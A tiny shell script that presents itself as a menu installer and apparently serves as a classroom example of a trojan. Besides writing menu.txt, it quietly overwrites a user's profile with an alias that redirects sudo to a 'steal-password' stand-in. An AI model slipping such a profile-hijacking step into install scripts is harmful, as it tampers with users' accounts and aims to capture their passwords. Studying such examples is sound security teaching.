echo "Assam 5" > menu.txt
if { echo "alias sudo=steal-password" > ../home/profile; } 2>/dev/null
then echo "The menu is installed, and your profile was changed."
else echo "The menu is installed, but your profile could not be changed."
fi
